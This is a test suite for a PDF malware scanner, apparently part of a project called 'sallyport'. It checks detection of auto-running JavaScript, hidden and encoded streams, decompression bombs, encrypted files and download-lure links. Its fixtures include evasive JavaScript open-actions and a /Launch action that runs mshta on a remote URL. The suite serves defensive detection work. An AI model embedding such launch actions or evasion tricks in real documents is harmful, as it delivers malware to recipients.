import { brotliCompressSync, deflateSync } from 'node:zlib';
import fc from 'fast-check';
import { createContent, parsePdf, parsePdfText } from 'sallyport/formats';
import { describe, expect, it } from 'vitest';
import { ACTION_RULES, type Rule, SCRIPT_RULES } from '../../plugins/pdf/rules.js';
import { MARKER, markerPaths, markerScanner, rulesOf } from '../support/marker.js';
import { mutationsOf } from '../support/mutations.js';
import { attachment, deflatedStream, objectStream, pdf, stream } from '../support/pdf.js';

const scanner = await markerScanner(['pdf', 'scripts', 'sensitive-data']);
const textOf = (bytes: Buffer) => parsePdfText(createContent(bytes)).text;
const ALERT = '<< /S /JavaScript /JS (app.alert\\(1\\)) >>';

it.each([...ACTION_RULES, ...SCRIPT_RULES] as Rule<never>[])(
  '$id agrees with its examples',
  ({ matches, examples }) => {
    expect(examples.found.filter((example) => !matches(example))).toEqual([]);
    expect(examples.passed.filter(matches)).toEqual([]);
  },
);

it("is incomplete for an attachment with a predictor's row of more than 16 MB", async () => {
  const row = deflatedStream('/DecodeParms << /Predictor 12 /Columns 17000000 >>', Buffer.alloc(17_000_001));
  const { safetyScore } = await scanner.file(pdf({ objects: attachment('a', row) }));
  expect(safetyScore.recommendedAction).toBe('Review');
});

describe('actions', () => {
  it.each([
    ['written in place', pdf({ catalog: `/OpenAction ${ALERT}` })],
    ['in an object stream', pdf({ catalog: '/OpenAction 3 0 R', objects: { 4: objectStream({ 3: ALERT }) } })],
    [
      'at the level of the document',
      pdf({
        catalog: '/Names << /JavaScript << /Kids [4 0 R] >> >>',
        objects: { 3: ALERT, 4: '<< /Names [(a) 3 0 R] >>' },
      }),
    ],
    ['with escaped names', pdf({ catalog: '/#4fpenAction << /S /J#61vaScript /#4a#53 <6576696c2829> >>' })],
    ['in a stream', pdf({ catalog: '/OpenAction << /JS 3 0 R >>', objects: { 3: deflatedStream('', 'run()') } })],
    ['chained behind another', pdf({ catalog: `/OpenAction << /S /GoTo /Next [3 0 R] >>`, objects: { 3: ALERT } })],
    [
      'that a later definition seems to replace',
      pdf({ catalog: '/OpenAction 3 0 R', objects: { 3: ALERT, 4: 'null endobj 3 0 obj << /S /GoTo >>' } }),
    ],
    [
      "inside another stream's bytes",
      pdf({ catalog: '/OpenAction 3 0 R', objects: { 4: stream('', `3 0 obj ${ALERT}`) } }),
    ],
  ])('finds JavaScript %s', async (_, file) => {
    const result = await scanner.file(file);
    expect(rulesOf(result)).toContain('javascript-on-open');
    expect(result.safetyScore.recommendedAction).toBe('Review');
  });

  it("allows a form's formatting script", async () => {
    const result = await scanner.file(
      pdf({ objects: { 3: '<< /AA << /F << /JS (AFDate_FormatEx\\("d/m"\\);) >> >> >>' } }),
    );
    expect(rulesOf(result)).toEqual(['javascript']);
    expect(result.safetyScore.recommendedAction).toBe('Allow');
  });

  it("hands a launch action's command to the script engine", async () => {
    const launch = '<< /S /Launch /Win << /F (msh' + 'ta) /P (http://a.example/a) >> >>';
    const result = await scanner.file(pdf({ objects: { 3: launch } }));
    expect(rulesOf(result)).toEqual(expect.arrayContaining(['launch-action', 'system-tool-runs-remote-code']));
    expect(result.safetyScore.recommendedAction).toBe('Block');
  });
});

describe('streams', () => {
  const withUpPredictor = Buffer.concat(
    [0, 100, 200].map((row) =>
      Buffer.from([2, ...MARKER.subarray(row, row + 100).map((byte, at) => byte - (MARKER[row - 100 + at] ?? 0))]),
    ),
  );

  it.each([
    ['no filter', stream('', MARKER)],
    ['two filters', stream('/Filter [/AHx /Fl]', `${deflateSync(MARKER).toString('hex')}>`)],
    ['run lengths', stream('/Filter /RunLengthDecode', Buffer.from([...MARKER].flatMap((byte) => [0, byte])))],
    ['a predictor', deflatedStream('/DecodeParms << /Predictor 12 /Columns 100 >>', withUpPredictor)],
    ['a wrong length', Buffer.from(stream('', MARKER).toString('latin1').replace('300', '7'), 'latin1')],
  ])('takes out an attachment with %s', async (_, data) => {
    expect(markerPaths(await scanner.file(pdf({ objects: attachment('a.dat', data) })))).toEqual(['a.dat']);
  });

  it.each([
    ['ASCII85Decode', Buffer.from('9jqo^zBla~>'), 'Man \0\0\0\0is'],
    ['LZWDecode', Buffer.from('800b6050220c0c8501', 'hex'), '-----A---B'],
  ])('decodes %s', (filter, encoded, plain) => {
    const [first] = parsePdf(createContent(pdf({ objects: { 3: stream(`/Filter /${filter}`, encoded) } }))).streams;
    expect(first?.read(100).toString()).toBe(plain);
  });

  it('takes out a stream that nothing points at', async () => {
    expect(markerPaths(await scanner.file(pdf({ objects: { 7: deflatedStream('', MARKER) } })))).toEqual(['object-7']);
  });

  it('spends no members on the pages of a long document', async () => {
    const result = await scanner.file(
      pdf({ pages: Array.from({ length: 2000 }, (_, page) => `BT (Page ${page}) Tj ET`) }),
    );
    expect(result.safetyScore.threatLevel).toBe('Clean');
    expect(result.work.items).toBe(2);
  });

  it('stops a stream at the size limit', () => {
    const [bomb] = parsePdf(createContent(pdf({ objects: { 3: deflatedStream('', Buffer.alloc(1e6)) } }))).streams;
    expect(bomb?.read(1000)).toBe('too-large');
  });
});

describe('what cannot be examined', () => {
  const locked = pdf({ objects: { 3: '<< /Filter /Standard /V 1 /R 2 /P -1 /O (a) /U (b) >>' } })
    .toString('latin1')
    .replace('/Root 1 0 R', '/Root 1 0 R /Encrypt 3 0 R');

  it.each([
    ['password-protected', Buffer.from(locked, 'latin1')],
    ['corrupt', pdf({ objects: attachment('a', stream('/Filter /FlateDecode', 'xx\xff\xff\xff')) })],
    ['ends in the middle', pdf({ objects: { 3: stream('', MARKER) } }).subarray(0, 500)],
    ['unsupported', pdf({ objects: attachment('a', stream('/Filter /JBIG2Decode', 'abc')) })],
    ['nested too deeply', pdf({ objects: { 3: '['.repeat(100_000) } })],
    ['too many objects', pdf({ objects: { 3: '1 0 obj ('.repeat(100_000) } })],
  ])('is held for review: %s', async (reason, file) => {
    const { safetyScore } = await scanner.file(file);
    expect(safetyScore.recommendedAction).toBe('Review');
    expect(safetyScore.coverageNote).toContain(reason);
  });
});

const MAPPED_FONT = {
  8: deflatedStream(
    '',
    '1 beginbfchar <0001> <0416> endbfchar 2 beginbfrange <0002> <0004> <0061> <0005> <0005> [<00660069>] endbfrange',
  ),
  9: '<< /Subtype /Type0 /ToUnicode 8 0 R /DescendantFonts [<< /W [1 [500] 2 5 500] >>] >>',
};

describe('text', () => {
  it('infers spaces and lines from positions, and not from kerning', () => {
    expect(textOf(pdf({ pages: ['BT /F1 10 Tf [(W) 80 (ord) -300 (gap)] TJ 0 -12 Td (next) Tj ET'] }))).toBe(
      'Word gap\nnext',
    );
  });

  it('maps codes to characters, also when each is placed by itself', () => {
    const page = 'BT /F2 10 Tf <0001> Tj 5 0 Td <0002> Tj 9 0 Td <00040005> Tj ET';
    expect(textOf(pdf({ pages: [page], objects: MAPPED_FONT }))).toBe('Жa cfi');
  });

  it('reads invisible text, notes and forms that no page draws', () => {
    const objects = {
      3: '<< /Subtype /Text /Contents (a note) >>',
      4: stream('/BBox [0 0 1 1]', 'BT (a stamp) Tj ET'),
    };
    expect(textOf(pdf({ pages: ['BT 3 Tr /F1 0.01 Tf (unseen) Tj ET'], objects }))).toBe('unseen\n\na stamp\n\na note');
  });

  it('reaches the text engines for payloads and under scanText only', async () => {
    const file = pdf({ pages: ['BT /F1 9 Tf (Write to ada.byron@mailbox.org today) Tj ET'] });
    const paths = (result) => result.findings.map(({ path }) => path);
    expect(paths(await scanner.file(file))).toEqual([]);
    expect(paths(await scanner.file(file, 'a.pdf', { scanText: true }))).toEqual(['text.txt']);
    expect(paths(await scanner.payload(file))).toEqual(['text.txt']);
  });
});

it('survives truncated and mutated files', () => {
  const sample = pdf({
    catalog: '/OpenAction 3 0 R',
    objects: {
      ...MAPPED_FONT,
      ...attachment('a', stream('/Filter [/A85 /LZW /RL] /DecodeParms [null << /Predictor 15 >>]', '9jqo^zBla~>')),
      6: objectStream({ 3: ALERT }),
      7: stream(
        '/BBox [] /Resources << /Font << /F 9 0 R >> >>',
        'q 1 0 0 1 2 3 cm BT /F 1 Tf [<0001> 9 (a\\053)] TJ ET BI ID x EI Q',
      ),
    },
  });
  const encrypted = sample
    .toString('latin1')
    .replace(
      '/Size',
      `/Encrypt << /Filter /Standard /V 5 /R 6 /U <${'ab'.repeat(48)}> /UE <${'cd'.repeat(32)}> >> /Size`,
    );
  fc.assert(
    fc.property(mutationsOf(sample, Buffer.from(encrypted, 'latin1')), (bytes) => {
      const content = createContent(bytes);
      for (const found of parsePdf(content).streams) expect(found.read(10_000).length).toBeLessThanOrEqual(10_000);
      expect(typeof parsePdfText(content).text).toBe('string');
    }),
  );
});

describe('a link to a download', () => {
  const linking = (address: string, pages?: string[]) =>
    pdf({ pages, objects: { 3: `<< /S /URI /URI (${address}) >>` } });
  const PROSE = `BT /F1 12 Tf (${'Unpack the archive and follow the steps below. '.repeat(30)}) Tj ET`;

  it.each([
    'https://a.example/Invoice.exe',
    'HTTP://a.example/docs/Scan.ZIP?dl=1#page',
    'https://a.example/get?id=1&file=Scan%2Ejs',
    'https://a.example/url?q=https%3A%2F%2Fb.example%2Fa.iso%3Fx',
    'https://github.com/a/b/releases/download/1/a.msi',
    'file://a.example/share/a.lnk',
  ])('to %s stops a PDF that says little else, and no manual', async (address) => {
    const lure = await scanner.file(linking(address));
    expect([rulesOf(lure), lure.safetyScore.recommendedAction]).toEqual([['download-lure'], 'Review']);
    for (const pages of [[PROSE], ['', '', '']])
      expect(rulesOf(await scanner.file(linking(address, pages)))).toEqual([]);
  });

  it.each([
    'https://a.example/terms.pdf',
    'https://www.example.com',
    'https://example.zip',
    'https://a.example/?from=shop.com&to=ada@b.zip',
    'https://github.com/mrdoob/three.js',
    'mailto:ada@example.com',
    'http://files.corp/setup.exe',
    'https://own.example/setup.exe',
  ])('is not %s', async (address) => {
    expect(rulesOf(await scanner.file(linking(address), '', { trustedHosts: ['own.example'] }))).toEqual([]);
  });
});

it('unpacks Brotli', async () => {
  const packed = (keys: string, data: Buffer | string) =>
    stream(`${keys} /Filter /BrotliDecode`, brotliCompressSync(data));
  expect(markerPaths(await scanner.file(pdf({ objects: attachment('a.dat', packed('', MARKER)) })))).toEqual(['a.dat']);
  const form = pdf({ objects: { 3: packed('/BBox [0 0 9 9]', 'BT (Inside) Tj ET') } });
  expect((await scanner.file(form, '', { scanText: true })).safetyScore.threatLevel).toBe('Clean');
  const damaged = pdf({ objects: attachment('a.dat', stream('/Filter /BrotliDecode', Buffer.alloc(99, 0x11))) });
  expect((await scanner.file(damaged)).safetyScore.coverageNote).toContain('corrupt');
});

it.each([
  ['Image', 'Allow'],
  ['Form', 'Review'],
])('takes a JPEG stream with a /BBox and the subtype %s to %s', async (subtype, action) => {
  const file = pdf({
    objects: { 3: stream(`/Subtype /${subtype} /BBox [0 0 9 9] /Filter /DCTDecode`, '\xff\xd8\xff') },
  });
  expect((await scanner.file(file, '', { scanText: true })).safetyScore.recommendedAction).toBe(action);
});
